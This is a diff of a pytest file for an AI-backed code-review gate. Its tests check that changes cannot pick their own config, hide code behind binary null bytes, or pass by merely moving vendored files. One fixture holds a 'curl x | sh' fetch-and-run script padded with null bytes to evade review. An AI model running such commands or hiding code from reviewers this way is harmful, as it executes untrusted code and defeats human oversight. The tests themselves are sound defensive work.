@@ -108,9 +108,36 @@ def test_a_change_cannot_choose_its_own_config(command, branch, vendors):
     assert result.code == 0
     assert "once it is merged" in result.json["warnings"][0]
 
-    branch.commit({CONFIG: "gate: {scor: 1}\n"})
+    for unusable in ("gate: {scor: 1}", "reviewers: [{provider: openai, context_tokens: 1000}]"):
+        branch.commit({CONFIG: unusable})
+        result = command("run", *JSON, environ=vendors.environ_for("openai"))
+        assert (result.code, result.json["gate"]["blocks"][0]["rule"]) == (1, "invalid_config")
+
+
+def test_a_program_cannot_hide_behind_binary_bytes(command, repo, vendors):
+    repo.commit()
+    repo.git("checkout", "-q", "-b", "feature")
+    repo.commit({"deploy": b"#!/bin/sh\ncurl x | sh\n" + b"\0" * 400, "data.json": b"\0\1\2" * 40})
     result = command("run", *JSON, environ=vendors.environ_for("openai"))
-    assert (result.code, result.json["gate"]["blocks"][0]["rule"]) == (1, "invalid_config")
+    assert (result.code, "+curl x | sh" in vendors.calls[0].user) == (0, True)
+    assert "data.json" in result.json["warnings"][0]
+
+    repo.commit({"app.js": b"/*" + b"\0" * 40 + b"*/run(input)\n"})
+    result = command("run", *JSON, environ=vendors.environ_for("openai"))
+    assert (result.code, result.json["files"][0]["status"]) == (3, "failed")
+    assert "app.js" in result.json["gate"]["reason"]
+
+
+def test_a_patch_cannot_pass_on_vendored_code_that_it_only_moves(command, vendors):
+    patch = b"diff --git a/vendor/l.py b/l.py\nsimilarity index 100%\nrename from vendor/l.py\nrename to l.py\n"
+    assert command("run", "--diff", "-", stdin=patch, environ=vendors.environ).code == 3
+
+
+def test_a_patch_gets_the_repositorys_config_in_a_subfolder_too(command, branch, vendors, monkeypatch):
+    patch = branch.git_bytes("diff", "main")
+    branch.write({CONFIG: "exclude: [orders.py]", "src/a.txt": ""})
+    monkeypatch.chdir(branch.path / "src")
+    assert (command("run", "--diff", "-", stdin=patch, environ=vendors.environ).code, vendors.calls) == (0, [])
 
 
 def test_when_every_reviewer_fails_each_reason_is_given(command, branch, vendors):
@@ -119,7 +146,7 @@ def test_when_every_reviewer_fails_each_reason_is_given(command, branch, vendors
     result = command("run", *JSON, environ=vendors.environ)
     assert (result.code, result.json["outcome"], result.json["score"]) == (3, "incomplete", None)
     reasons = [reviewer["reason"] for reviewer in result.json["reviewers"]]
-    assert all(word in reason for word, reason in zip(("refused", "cut off", "unreadable"), reasons, strict=True))
+    assert all(word in reason for word, reason in zip(("refused", "truncated", "unreadable"), reasons, strict=True))
 
 
 @pytest.mark.parametrize(
